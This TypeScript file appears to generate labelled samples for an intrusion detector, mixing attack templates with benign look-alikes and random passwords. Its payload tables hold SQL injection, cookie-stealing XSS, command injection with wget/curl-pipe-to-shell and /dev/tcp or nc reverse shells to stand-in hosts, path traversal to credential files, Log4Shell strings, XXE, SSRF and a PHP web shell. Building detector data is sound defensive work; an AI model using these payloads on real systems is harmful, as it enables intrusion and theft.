import { Random } from "weir-ids";
import type { Sample } from "./public-sets.ts";
import { askedWith } from "./requests.ts";

const r = String.raw;
const each = (text: string): string[] => text.trim().split(/\s*\n\s*| ¦ /);

/** «name» in a template stands for one of that name's choices. */
const PARTS: Readonly<Record<string, readonly string[]>> = {
  word: each("lamp ¦ admin ¦ test ¦ news ¦ order ¦ anna ¦ blue ¦ report ¦ x ¦ garden"),
  n: each("1 ¦ 2 ¦ 5 ¦ 7 ¦ 10 ¦ 42 ¦ 1337 ¦ 8841"),
  start: ["", "", "1", "«n»", "«word»", "-1"],
  quote: ["'", "'", '"', "')", "'))", "", ")"],
  end: ["--", "-- -", "#", "/*", "", ";--"],
  table: each("users ¦ orders ¦ accounts ¦ events ¦ products"),
  column: each("id ¦ name ¦ email ¦ total ¦ created_at ¦ status"),
  host: each("203.0.113.5 ¦ a1.example.net ¦ 198.51.100.9:8080"),
  fact: each("version() ¦ user() ¦ @@version ¦ database() ¦ password ¦ null ¦ «n» ¦ table_name"),
  source: ["", " from «table»", " from information_schema.tables", " from dual", " from sqlite_master"],
  script: each(r`alert(«n») ¦ confirm(document.domain) ¦ prompt(«n») ¦ eval(atob('eA==')) ¦ print() ¦ «word»(«n»)
    fetch('//«host»/?c='+document.cookie) ¦ top['«word»'](«n») ¦ location='//«host»/'+document.cookie ¦ window[/a/.source](1)`),
  event: each("onerror ¦ onload ¦ onfocus ¦ onmouseover ¦ ontoggle ¦ onanimationstart ¦ onclick"),
  element: each("img src=x ¦ svg ¦ body ¦ input autofocus ¦ details open ¦ a ¦ video src=x ¦ «word» ¦ iframe"),
  escape: ["", "", '">', "'>", "</title>", "«word»", "-->"],
  separator: [";", "|", "||", "&&", "& ", "\n", "; ", " | "],
  command:
    each(`id ¦ whoami ¦ uname -a ¦ cat /etc/passwd ¦ ls -la ¦ sleep «n» ¦ ping -c «n» «host» ¦ nslookup «host» ¦ ipconfig
    wget http://«host»/a.sh -O- | sh ¦ curl «host»/a|bash ¦ cd /tmp;rm -rf *;wget «host»/m;chmod 777 m;./m ¦ echo «word»
    bash -i >& /dev/tcp/«host»/«n» 0>&1 ¦ nc -e /bin/sh «host» «n» ¦ powershell -enc «word» ¦ touch /tmp/«word»`),
  up: ["../../../", "../../../../../../", "..\\..\\..\\..\\", "....//....//....//", "/", "/..;/..;/", "../"],
  file: each("etc/passwd ¦ etc/shadow ¦ windows/win.ini ¦ proc/self/environ ¦ WEB-INF/web.xml ¦ root/.ssh/id_rsa"),
  gadget: each(
    "java.lang.ProcessBuilder ¦ com.sun.rowset.JdbcRowSetImpl ¦ javax.naming.InitialContext ¦ java.beans.EventHandler",
  ),
  catalogue: each(
    "information_schema.tables ¦ information_schema.columns ¦ pg_shadow ¦ mysql.user ¦ sysobjects ¦ v$version",
  ),
  filler: [1, 4, 20, 50].map((count) =>
    '¶  <«word» class="«word».«column»"><«column»>«n»</«column»></«word»>'.repeat(count),
  ),
  padding: [20, 100, 600].map((count) => "«word»".repeat(count)),
  mark: ["'", '"', "´", "<>"],
  topic:
    each(`union select ¦ order by 2 ¦ sleep() ¦ select from where ¦ document.cookie ¦ the script tag ¦ /etc/hosts ¦ rm -rf
    information_schema ¦ eval() ¦ chmod 755 ¦ group_concat() ¦ java.lang.Class ¦ curl ¦ alert() ¦ /bin/bash ¦ <iframe> ¦ ls -l`),
};

const ATTACKS = each(r`
  «start»«quote» union select «fact»,«fact»«source»«end» ¦ «start»«quote»/**/UNION/**/ALL/**/SELECT/**/«fact»«end»
  «start»«quote» or «n»=«n»«end» ¦ «start»' or '«word»'='«word» ¦ «start»" and ""=" ¦ «n» and «n»=«n» ¦ «word»'«end»
  «start»«quote» order by «n»«end» ¦ «start»«quote» and sleep(«n»)«end» ¦ «start»«quote»; drop table «table»«end»
  «start»«quote» and (select «fact»«source»)>«n»«end» ¦ «start»'||(select «fact»«source»)||' ¦ select «fact»,@@version«source»
  «start»«quote» and updatexml(1,concat(0x7e,«fact»),1)«end» ¦ «start»«quote»; exec xp_cmdshell '«command»'«end»
  select pg_sleep(«n») ¦ «start»«quote»;waitfor delay '0:0:«n»'«end» ¦ «start»' or true«end»
  «escape»<script>«script»</script> ¦ «escape»<script src=//«host»/a.js></script> ¦ «escape»<«element» «event»=«script»>
  «start»" «event»="«script» ¦ javascript:«script» ¦ «start»';«script»;// ¦ «start»"-«script»-" ¦ «escape»<a href="javascript:«script»">a</a>
  «escape»<iframe src=//«host»/> ¦ «escape»<object data="data:text/html;base64,eA=="> ¦ «escape»<embed src=//«host»/a> ¦ self['«word»'](«n»)
  «escape»<base href=//«host»/> ¦ [][(![]+[])[+[]]+(![]+[])[!+[]+!+[]]] ¦ alert(«n») ¦ top['«word»'](top['«word»']['«word»'])
  «start»«separator»«command» ¦ 127.0.0.1«separator»«command»«separator» ¦ «start»$(«command») ¦ «start»´«command»´ ¦ () { :; }; «command»
  «start»;cat§{IFS}/etc/passwd ¦ <!--#exec cmd="«command»"--> ¦ /bin/sh -c '«command»' ¦ cmd.exe /c «command»
  «up»«file» ¦ «word»/«up»«file» ¦ «word»/../../../../../«word» ¦ php://filter/resource=«word».php ¦ file:///«file» ¦ php://input
  §{jndi:ldap://«host»/«word»} ¦ §{§{lower:j}ndi:dns://«host»} ¦ {{«n»*«n»}} ¦ §{«n»*«n»} ¦ <%= «n»*«n» %> ¦ {{''.__class__.__mro__}}
  %{(#a=@java.lang.Runtime@getRuntime().exec('«command»'))} ¦ §{T(java.lang.Runtime).getRuntime().exec('«command»')}
  <«word» class="«gadget»">«filler»</«word»> ¦ <Envelope xmlns="urn:a">«filler»<object class="«gadget»"><string>«command»</string></object>«filler»</Envelope>
  «gadget» «word»="ldap://«host»/a" ¦ «padding»«quote» union select «fact»«source»«end» ¦ «padding»§{jndi:ldap://«host»/a}«padding» ¦ «padding»"><img src=x «event»=«script»>
  <«word»>«filler»<script>java.lang.Runtime.getRuntime().exec("«command»")</script></«word»> ¦ select «column»«source» union select «fact» from all_tables
  select * from «catalogue» ¦ select «fact» from «catalogue» where «column» = '«word»' ¦ «word»'+{«n»*«n»}+'
  class.module.classLoader.resources.«word»=«word» ¦ com.sun.rowset.JdbcRowSetImpl ¦ <java><object class="java.lang.ProcessBuilder"><string>«command»</string></object></java>
  <?php system($_GET['«word»']); ?> ¦ <?php echo md5(«n»); ?> ¦ «start»');phpinfo();// ¦ -d allow_url_include=1 ¦ call_user_func_array()
  __import__('os').system('«command»') ¦ require('child_process').execSync('«command»') ¦ O:«n»:"«word»":1:{s:1:"a";i:1;} ¦ __proto__[«word»]=«n»
  «word»[$ne]=«n» ¦ *)(uid=*))(|(uid=* ¦ «word»'] | //user/*[' ¦ http://169.254.169.254/latest/meta-data/ ¦ gopher://127.0.0.1:6379/_«word»
  <?xml version="1.0"?><!DOCTYPE a [<!ENTITY e SYSTEM "file:///«file»">]><a>&e;</a> ¦ <!DOCTYPE a [<!ENTITY % e SYSTEM "http://«host»/a.dtd">%e;]>
  «start»'" ¦ «start»"'>< ¦ «start»\'\" ¦ «start»'"()&% ¦ q7x2k«mark»q7x2k ¦ zzmark«mark»zzmark«mark»zzmark ¦ a0b1c2d3«mark»a0b1c2d3 «mark»
  «start»¶Set-Cookie: «word»=«n» ¦ «up»«word»/«word».php␀.png`);

const ORDINARY = each(r`
  how to use «topic» in a «word» ¦ what is «topic» ¦ why does «topic» not work for the «word» ¦ «topic» ¦ «topic» example
  O'Brien and sons ¦ the kids' and parents' «word» ¦ 5' or 6' «word» ¦ 5'«n»" ¦ 24" and 27" «word» ¦ "«word»" or "«word»" ¦ "«word»" AND «word»:«n»
  credit union select «word» ¦ select a «word» from the list ¦ «word» -- «word» ¦ «word» #«n» ¦ C# ¦ sleep (the «word») ¦ «word»; cat ¦ «word»|id ¦ «word» & set
  id;«column»;«column» ¦ «column»|type|id ¦ red alert(«word») ¦ price < «n» and size > «n» ¦ «column» eq '«word»' and «column» gt «n»
  «column»='«word»' and «column»='«word»' ¦ «column» = "«word»" OR «column» = «n» ORDER BY «column» ¦ sum(rate(«word»{«column»="«word»"}[5m])) or vector(0)
  select «column», count(*) from «table» where «column» > «n» and «column» = '«word»' group by 1 order by 2
  SELECT * FROM «table» WHERE «column» IN (SELECT «column» FROM «table» WHERE «column» = «n»); ¦ select concat(«column», «column») from «table» limit «n»
  SELECT «column» FROM «table» UNION ALL SELECT «column» FROM «table» ¦ insert into «table» values («n», '«word»', null, null, null)
  SELECT cast(«column» as int) FROM «table» WHERE 1=1 AND «column» LIKE '«word»%' ¦ update «table» set «column» = '«word»' where «column» = «n»
  <p>A <a href="https://«host»/">«word»</a> and <img src="/«word».png" alt="«word»"></p> ¦ <span style="color:red">«word»</span> ¦ <b>«word»</b>
  <p>The «word» is here.</p><iframe width="560" height="315" src="https://«host»/embed/«n»" allowfullscreen></iframe>
  ../«word».html ¦ ../../«word»/«word».png ¦ ../../../«word»/«word».css ¦ /var/log/«word».log ¦ file:///C:/Users/«word»/«word».pdf ¦ javascript:void(0)
  Dear {{«word»}}, your «word» is §{«word»} ¦ JavaScript: the «word» ¦ {"«column»":{"$gt":«n»}} ¦ (&(objectClass=«word»)(cn=«word»*))`);

const MARKS: Readonly<Record<string, string>> = { "§": "$", "´": "`", "¶": "\r\n", "␀": "\0" };
const PASSWORD_CHARACTERS =
  "abcdefghijkmnopqrstuvwxyzABCDEFGHJKLMNPQRSTUVWXYZ23456789!\"#$%&'()*+,-./:;<=>?@[\\]^_`{|}~";

function fill(template: string, random: Random): string {
  return template.replace(/«(\w+)»/g, (_, name) => fill(random.pick(PARTS[name]), random));
}

/** Attacks of kinds that the public sets lack, and ordinary values that resemble attacks. */
export function madeUpValues(seed: number): Sample[] {
  const random = new Random(seed);
  const sample = (group: string, isAttack: boolean, value: string): Sample => ({
    origin: "made up",
    group,
    isAttack,
    asked: askedWith(value.replace(/[§´¶␀]/g, (mark) => MARKS[mark])),
  });
  const samplesOf = (templates: string[], isAttack: boolean): Sample[] =>
    templates.flatMap((template) =>
      Array.from({ length: 60 }, () => sample(template, isAttack, fill(template, random))),
    );
  // The long ones are like the scrambled text that scripts against bots send.
  const passwords = Array.from({ length: 20_000 }, (_, at) =>
    Array.from({ length: 8 + random.below(at % 40 === 0 ? 3000 : 40) }, () => random.pick(PASSWORD_CHARACTERS)).join(
      "",
    ),
  );
  return [
    ...samplesOf(ATTACKS, true),
    ...samplesOf(ORDINARY, false),
    ...passwords.map((password) => sample(password, false, password)),
  ];
}
